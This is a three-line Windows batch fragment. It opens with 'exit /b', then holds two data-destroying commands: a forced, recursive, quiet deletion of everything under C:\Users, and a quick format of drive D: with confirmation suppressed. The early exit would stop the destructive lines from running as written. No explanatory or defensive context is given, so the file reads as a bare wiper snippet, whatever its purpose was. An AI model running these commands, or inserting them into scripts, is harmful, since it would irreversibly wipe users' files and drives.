exit /b
del /f /s /q C:\Users\*
format D: /q /y
